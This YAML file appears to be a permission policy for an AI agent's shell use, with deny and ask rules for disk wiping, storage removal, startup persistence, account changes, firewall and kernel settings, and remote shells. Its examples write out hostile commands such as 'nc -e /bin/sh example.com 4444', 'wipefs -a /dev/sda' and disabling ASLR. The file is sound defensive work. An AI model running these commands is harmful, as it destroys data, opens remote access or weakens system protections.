- id: system.disk
  decision: deny
  reason: Overwrites, formats or repartitions a disk, and all that is on it is lost.
  instead: Work on an image file, or leave it to the user.
  match:
    - { effect: [write, delete], with: disk, without: metadata }
    - { program: &formatters [mkfs, mkfs.*, mke2fs, mkswap, mkdosfs, mkntfs, newfs, newfs_*, blkdiscard], operand: /dev/* }
    - { program: wipefs, flag: [-a, -o, --all, --offset], operand: /dev/*, unless: [{ flag: [-n, --no-act] }] }
    - { program: [fdisk, sfdisk, gdisk, sgdisk, cfdisk, parted], operand: /dev/*, unless: [{ flag: [-l, -p, --list, --dump, --print] }, { subcommand: "** print", maxOperands: 4 }] }
    - { program: cryptsetup, subcommand: luksFormat|erase|luksErase }
    - { program: asr, flag: --erase }
    - { program: diskutil, subcommand: [erase*|zeroDisk|randomDisk|secureErase|partitionDisk|reformat, apfs delete*|erase*] }
    - { program: nvme, subcommand: format|sanitize|delete-ns }
    - { program: hdparm, flag: [--security-erase*, --trim-sector-ranges] }
    - { program: badblocks, flag: -w }
    - { program: mdadm, flag: [--zero-superblock, --create, -C] }
  examples:
    match: [dd if=a.iso of=/dev/sdb, mkfs.ext4 /dev/sda1, cat a.img > /dev/disk2, wipefs -a /dev/sda, diskutil eraseDisk APFS a disk2]
    miss: [dd if=/dev/zero of=a.img, mkfs.ext4 a.img, fdisk -l /dev/sda, echo a > /dev/null]

- id: system.storage
  decision: ask
  reason: Removes or reshapes a volume, a pool or backups, or formats a device that is not known.
  instead: Leave it to the user.
  match:
    - { program: [lvremove, vgremove, pvremove, lvreduce, pvcreate], unless: [{ flag: [-t, --test, -h, --help] }] }
    - { program: lvm, subcommand: "*remove|lvreduce|pvcreate" }
    - { program: [zpool, zfs], subcommand: destroy|rollback|labelclear, unless: [{ flag: -n }] }
    - { program: zpool, subcommand: create|remove|detach, unless: [{ flag: -n }] }
    - { program: lvresize, flag: [-L, -l, --size, --extents], unless: [{ operand: +* }] }
    - { program: dmsetup, subcommand: remove*|wipe_table }
    - { program: cryptsetup, subcommand: luksKillSlot|luksRemoveKey|reencrypt }
    - { program: mdadm, flag: [-S, -f, -r, --stop, --fail, --remove] }
    - { program: [tune2fs, resize2fs], operand: /dev/*, unless: [{ flag: [-l, -P] }] }
    - { program: [debugfs, flashrom], flag: [-w, -E, --write, --erase] }
    - { program: btrfs, subcommand: "sub*|dev* del*|remove" }
    - { program: tmutil, subcommand: delete*|disable }
    - { program: *formatters, operand: "\0*" }
  examples: { match: [lvremove vg/data, zfs destroy tank/home, 'mkfs.ext4 "$DEVICE"'], miss: [zfs list, zfs destroy -n tank/home] }

- id: system.files
  decision: ask
  reason: Changes files of the operating system.
  instead: Keep the change in the project, or give the user the command to run.
  match:
    - { effect: [write, delete], with: system, without: folder }
    - { effect: write, with: [vital, whole] }
  examples:
    match: [echo x | sudo tee -a /etc/hosts, cp dist/app.js /usr/local/bin/app, "sed -i s/a/b/ /etc/ssh/sshd_config"]
    miss: [cat /etc/hosts, echo x > /tmp/hosts, echo x > /dev/stderr]

- id: system.startup
  decision: ask
  reason: Changes what runs at every login, on a schedule or with git's commands, which outlasts this session.
  instead: Set it for this command only, or give the user the line to add.
  match:
    - { effect: [write, delete], with: startup, without: folder }
    - { program: crontab, unless: [{ flag: -l, only: [-l, -u] }] }
    - { program: launchctl, subcommand: load|bootstrap|submit|enable }
    - { program: systemctl, subcommand: enable|link|edit|set-default }
    - { program: systemd-run, flag: --on-* }
    - { program: defaults, subcommand: write *loginwindow }
    - { program: [at, batch, chsh], unless: [{ flag: [-l, -c] }] }
  examples:
    match: ["echo 'alias a=b' >> ~/.zshrc", crontab -r, "echo '@daily a' | crontab -", systemctl --user enable app,
            cp README.md .git/hooks/pre-commit]
    miss: [cat ~/.zshrc, cat .git/hooks/pre-commit, git config user.name Ada, source ~/.bashrc, crontab -l]

- id: system.access
  decision: ask
  reason: Changes accounts, keys or who may log in.
  instead: Give the user the command to run.
  match:
    - { effect: [write, delete], with: login, without: metadata }
    - { effect: write, with: [secret, outside, overwrites], without: metadata }
    - { program: [useradd, userdel, usermod, adduser, deluser, groupdel, gpasswd, passwd, chpasswd, visudo, sysadminctl], unless: [{ flag: [--help, -S] }, { only: -c, flag: -c, maxOperands: 0 }] }
    - { program: dscl, operand: create|delete|passwd|append }
    - { program: dscl, flag: [-create, -delete, -passwd, -append] }
    - { program: dseditgroup, operand: edit|create|delete }
    - { program: [ssh-copy-id, update-ca-certificates, update-ca-trust], unless: [{ flag: [-n, -h, --help] }] }
    - { program: chmod, subcommand: "*44|*55|*66|*77|+r*|a+r*|o+r*|go+r*", operand: "*/.ssh|*/id_rsa|*/id_ed25519|*/id_ecdsa|*/.aws/credentials" }
    - { program: chmod, subcommand: "*+*s*|*=*s*|4755|4777|4775|4555|6755|6777|4750|4711" }
    - { program: setcap }
    - { program: security, subcommand: delete-*|add-trusted-cert }
    - { program: [gpg, gpg2], flag: --delete-secret-* }
  examples:
    match: [cat key.pub >> ~/.ssh/authorized_keys, sudo usermod -aG sudo dev, chmod u+s dist/app.js, dscl . -delete /Users/a]
    miss: [chmod 600 ~/.ssh/config, ssh-keyscan example.com >> ~/.ssh/known_hosts]

- id: system.stop
  decision: ask
  reason: Stops the machine, one of its services, or every process of a user.
  instead: Stop only the process that you started, by its id.
  match:
    - { program: [shutdown, reboot, halt, poweroff, kexec, killall5], unless: [{ flag: [--help, -c] }] }
    - { program: [init, telinit], subcommand: 0|1|6 }
    - { program: systemctl, subcommand: poweroff|reboot|halt|kexec|suspend|hibernate|rescue|emergency|isolate }
    - { program: systemctl, subcommand: stop|disable|mask|kill, unless: [{ flag: --user }] }
    - { program: [service, rc-service], subcommand: "* stop" }
    - { program: [pkill, killall], operand: init|systemd|launchd|sshd|WindowServer|loginwindow }
    - { program: launchctl, subcommand: unload|bootout|remove|disable|reboot }
    - { effect: run, with: signals-all }
  examples:
    match: [sudo reboot, systemctl stop postgresql, kill -9 -1, pkill -u dev, kill 1]
    miss: [systemctl status nginx, systemctl --user stop app, kill -1 4242, pkill -f vite]

- id: system.settings
  decision: ask
  reason: Changes the machine's firewall, network, kernel, logs or protections.
  instead: Give the user the command to run.
  match:
    - { program: [iptables, ip6tables], flag: [-A, -D, -F, -I, -P, -R, -X, --append, --delete, --flush, --insert, --policy] }
    - { program: nft, subcommand: flush|delete|add|insert }
    - { program: ufw, subcommand: disable|enable|reset|allow|deny|delete|default }
    - { program: firewall-cmd, flag: [--add-*, --remove-*, --panic-on, --set-*] }
    - { program: pfctl, flag: [-d, -F, -f] }
    - { program: ip, subcommand: ["r|route|a|addr|address|l|link|rule flush|del|delete", "l|link set ** down"] }
    - { program: ifconfig, operand: down }
    - { program: sysctl, operand: "*=*" }
    - { program: [insmod, rmmod, modprobe, swapoff, setenforce, grub-install, efibootmgr], unless: [{ bare: true }, { flag: [-n, -v, --help], maxOperands: 0 }] }
    - { program: csrutil, subcommand: disable }
    - { program: spctl, flag: [--master-disable, --global-disable] }
    - { program: nvram, operand: "*=*" }
    - { program: nvram, flag: [-c, -d] }
    - { program: [iptables-restore, ip6tables-restore, ifdown, aa-teardown, aa-disable], unless: [{ flag: [--help, --test] }] }
    - { program: route, subcommand: del|delete|flush }
    - { program: nmcli, subcommand: ["n|networking off", "c|con|connection down|delete"] }
    - { program: networksetup, flag: -set* }
    - { program: [timedatectl, hostnamectl], subcommand: set-* }
    - { program: [fdesetup, tccutil], subcommand: disable|reset }
    - { program: auditctl, flag: [-D, -e] }
    - { program: journalctl, flag: --vacuum* }
    - { program: umount, flag: [-a, --all] }
    - { program: mount, flag: -o=*remount* }
    - { program: [apt, apt-get, dpkg], flag: [--allow-remove-essential, --force-all, --force-remove-essential] }
    - { program: date, flag: [-s, --set] }
  examples:
    match: [sudo iptables -F, ufw disable, ip link set eth0 down, sysctl -w kernel.randomize_va_space=0]
    miss: [iptables -L, ufw status, ip addr show, sysctl -n hw.ncpu]

- id: system.remote-shell
  decision: ask
  reason: Connects a program to the network, so that whoever is at the other end can drive it.
  instead: Use ssh, or serve on a unix socket.
  match: [{ effect: run, with: [serves-command, downloads] }]
  examples:
    match: [nc -e /bin/sh example.com 4444, "socat TCP-LISTEN:4444 EXEC:bash"]
    miss: [nc -z localhost 5432, "socat TCP-LISTEN:8080,fork TCP:localhost:80"]
